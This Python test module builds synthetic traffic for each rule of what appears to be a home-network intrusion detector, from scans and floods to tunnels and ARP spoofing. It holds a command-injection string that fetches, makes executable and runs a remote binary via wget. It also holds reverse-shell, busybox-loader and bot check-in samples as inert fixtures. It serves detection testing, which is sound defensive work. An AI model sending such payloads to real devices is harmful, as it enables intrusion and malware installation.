"""For each rule, synthetic traffic in which it holds for DEVICE. The strings in it are inert."""

import json

from tests.traffic import scenes
from tests.traffic.analyzers import home
from tests.traffic.analyzers.home import (
    ATTACKER,
    HOUR,
    MINUTE,
    PEER,
    Frame,
    arp,
    calls,
    dialogue,
    ftp_login,
    letters,
    lookups,
    mac,
    paced,
    request,
    routine,
)
from tests.traffic.packets import ethernet, ip, talk, tcp, udp
from tests.traffic.protocols.messages import packed
from tests.traffic.scenes import DEVICE, NEIGHBOUR, ROUTER, exchange, joined, outside, own_port, syn

LEARNED = 50 * HOUR
INJECTED = f"/cgi-bin/x?a=1;wget+http://{PEER}/m;chmod+777+m;./m"


def guesses(chance, count=12, gap=3, **ends):
    passwords = (letters(chance, chance.randint(4, 12)) for _ in range(count))
    return joined(ftp_login(n * gap, password, **ends) for n, password in enumerate(passwords))


def _listing(indicator):
    def written(folder):
        (path := folder / "list.txt").write_text(indicator)
        return path

    return {"intel": written}


def _controller_list(chance):
    peers = [outside(chance) for _ in range(14)]
    tries = [syn(600 + n * 20, peers[n % 14], (8080, 7080)[n % 2], n) for n in range(70)]
    return routine(HOUR) + tries


def _swarm(chance):
    return joined(
        exchange(n * 2, DEVICE, outside(chance), chance.randrange(10000, 60000), 1, n % 3)
        for n in range(300)
    )


def _mirai_probes(chance):
    targets = [outside(chance) for _ in range(6)]
    return [
        (n, tcp(DEVICE, target, (5000, 23), "S", int.from_bytes(packed(target))))
        for n, target in enumerate(targets)
    ]


def _fragments(_):
    def fragment(n):
        place = n % 100 * 2 | (0x2000 if n % 100 < 99 else 0)
        return ip(DEVICE, NEIGHBOUR, 17, bytes(16), fragment=place, identity=n // 100)

    return [(n / 500, fragment(n)) for n in range(3000)]


def forged_flood(chance, sender=DEVICE, victim=PEER, count=400):
    own = mac(int(sender.rpartition(".")[2]))
    packets = scenes.spoofed_flood(chance, count, victim=victim)
    return [(time + 5, Frame(ethernet(packet, source=own))) for time, packet in packets]


def unfinished_requests(_, count=120, snap=None):
    def held(n):
        start = dialogue(
            n / 50,
            b">GET / HTTP/1.1\r\nHost: a\r\n",
            server=NEIGHBOUR,
            own=own_port(n),
            closes=False,
        )
        more = tcp(DEVICE, NEIGHBOUR, (own_port(n), 80), "PA", 1025, 7000, 6) + b"X: 1\r\n"
        return [*start, (30 + n / 50, more)]

    return joined(map(held, range(count)))


def poisoning(_, spoofer=DEVICE):
    honest = arp(0, mac(1), ROUTER, NEIGHBOUR) + arp(1, mac(20), spoofer, ROUTER)
    lies = (arp(20 + 2 * n, mac(20), ROUTER, NEIGHBOUR, mac(30), True) for n in range(6))
    return honest + joined(lies)


def _ids_alert(_):
    ends = {"src_ip": DEVICE, "src_port": 40000, "dest_ip": PEER, "dest_port": 4444, "proto": "TCP"}
    start, end = "2026-01-01T00:00:00.000000+0000", "2026-01-01T01:00:00.000000+0000"
    alert = {"signature_id": 9, "signature": "An example rule", "severity": 1}
    alert["category"] = "A Network Trojan was detected"
    counts = {
        "pkts_toserver": 90,
        "pkts_toclient": 90,
        "bytes_toserver": 9000,
        "bytes_toclient": 9000,
    }
    flow = {**counts, "start": start, "end": end, "state": "established"}
    flags = {"tcp_flags": "1a", "tcp_flags_ts": "1a", "tcp_flags_tc": "1a"}
    lines = [
        {"timestamp": start, "event_type": "alert", **ends, "alert": alert},
        {"timestamp": end, "event_type": "flow", **ends, "flow": flow, "tcp": flags},
    ]
    return "".join(f"{json.dumps(line)}\n" for line in lines).encode()


def _upload(_):
    return talk(
        ">S <SA >A " + ">A:60000 <A " * 1500 + ">FA <FA >A", LEARNED, DEVICE, home.CLOUD, 443
    )


FIXTURES = {
    "retries": lambda _: routine(2 * HOUR) + [syn(n * 10, home.CLOUD, 8883, n) for n in range(700)],
    "dos": scenes.syn_flood,
    "ddos": scenes.spoofed_flood,
    "vertical-scan": scenes.port_scan,
    "horizontal-scan": scenes.home_sweep,
    "scattered-scan": lambda _: [
        syn(n, f"192.168.1.{100 + n % 15}", 1000 + n, n) for n in range(150)
    ],
    "repeated-sessions": scenes.guessing_by_requests,
    "sprayed-sessions": lambda chance: scenes.spraying(chance, port=5900),
    "beacon": lambda chance: routine(4 * HOUR) + calls(paced(chance, 120, 90)),
    "dead-controller": lambda _: [syn(n * 30, PEER, 6667, n) for n in range(60)],
    "held-channel": lambda _: routine(4 * HOUR) + home.held(">A:2 <A:2 " * 200, 900, PEER, 38241),
    "irc": lambda _: dialogue(
        0, b">NICK a\r\nUSER a 0 * :a\r\n", b"<:s 001 a :hello\r\n", port=8067
    ),
    "controller-list": _controller_list,
    "peer-swarm": _swarm,
    "worm-scan": lambda chance: [
        syn(n * 9, outside(chance), (23, 2323, 5555)[n % 3], n) for n in range(40)
    ],
    "multi-port-scan": lambda chance: [
        syn(n * 9, outside(chance), 7001 + n % 4, n) for n in range(120)
    ],
    "mirai-scan": _mirai_probes,
    "spam": lambda chance: joined(calls([n * 20], outside(chance), 25) for n in range(40)),
    "password-guessing": lambda chance: guesses(chance, server=NEIGHBOUR),
    "password-guessed": lambda chance: guesses(chance) + ftp_login(50, "right", works=True),
    "distributed-guessing": lambda chance: joined(
        ftp_login(n * MINUTE, letters(chance, 6), client=outside(chance), server=DEVICE)
        for n in range(40)
    ),
    "password-spraying": lambda _: joined(
        ftp_login(n, "admin", server=f"192.168.1.{100 + n}") for n in range(22)
    ),
    "slow-requests": unfinished_requests,
    "fragment-flood": _fragments,
    "forged-sources": lambda chance: routine(0) + forged_flood(chance),
    "generated-domains": lambda chance: lookups(
        [f"{letters(chance, 12)}.net" for _ in range(30)], rcode=3
    ),
    "domain-series": lambda chance: lookups([f"{letters(chance, 12)}.net" for _ in range(60)]),
    "path-scan": lambda _: joined(
        request(n / 5, f"/{n}.php", NEIGHBOUR, status=404, server=NEIGHBOUR) for n in range(120)
    ),
    "oversized-dns": lambda chance: [
        (n, udp(DEVICE, ROUTER, (own_port(n), 53), chance.randint(170, 250))) for n in range(150)
    ],
    "dns-tunnel": lambda chance: lookups(
        [f"{letters(chance, 40)}.t.example.org" for _ in range(60)], qtype=16
    ),
    "icmp-tunnel": lambda chance: home.pings(
        [chance.randbytes(chance.randint(60, 900)) for _ in range(40)],
        lambda data: chance.randbytes(90),
    ),
    "pool-mining": lambda _: dialogue(
        0, b'>{"id": 1, "method": "mining.subscribe", "params": []}\n', b'<{"id": 1}\n', port=3333
    ),
    "exploit-attempt": lambda _: request(0, INJECTED, NEIGHBOUR, server=NEIGHBOUR),
    "exploit-worked": lambda _: (
        request(0, INJECTED, DEVICE, client=ATTACKER, server=DEVICE) + calls([2], port=80)
    ),
    "loader": lambda _: home.telnet_session(0, b"/bin/busybox ABCDE", server=NEIGHBOUR),
    "program-download": lambda _: request(0, "/m", answer=b"\x7fELF" + bytes(60)),
    "reverse-shell": lambda _: dialogue(
        0, b">sh: no job control in this shell\n$ ", b"<ls\n", port=5050
    ),
    "check-in": lambda _: dialogue(
        0, b">hello|KITCHEN|owner|Windows 10 Pro|US|v2|", b"<ok", port=5050
    ),
    "bot-greeting": lambda _: dialogue(0, b">\0\0\0\1", b">\0\0", b"<\0\0", port=38241),
    "arp-spoofing": poisoning,
    "arp-sweep": lambda _: joined(
        arp(n / 50, mac(20), DEVICE, f"192.168.1.{n}") for n in range(1, 255)
    ),
    "rogue-dhcp": lambda _: (
        home.offer(0, ROUTER, ROUTER)
        + home.offer(HOUR, DEVICE, DEVICE, NEIGHBOUR)
        + home.offer(HOUR + 0.1, ROUTER, ROUTER, NEIGHBOUR)
    ),
    "ids-alert": _ids_alert,
    "listed-peer": lambda _: (calls([0]), _listing(PEER)),
    "listed-url": lambda _: (request(0, "/m"), _listing(f"http://{PEER}/m")),
    "listed-lookup": lambda _: (lookups(["a.bad.example"], rcode=3), _listing("bad.example")),
    "listed-visitor": lambda _: (calls([0], DEVICE, device=ATTACKER), _listing(ATTACKER)),
    "new-beacon": lambda _: (
        routine(LEARNED + 12 * HOUR) + calls(range(LEARNED, LEARNED + 12 * HOUR, HOUR))
    ),
    "new-service": lambda _: (
        routine(LEARNED + 3 * HOUR) + calls(range(LEARNED, LEARNED + 3 * HOUR, HOUR), NEIGHBOUR, 22)
    ),
    "volume": lambda chance: routine(LEARNED + HOUR) + _upload(chance),
}
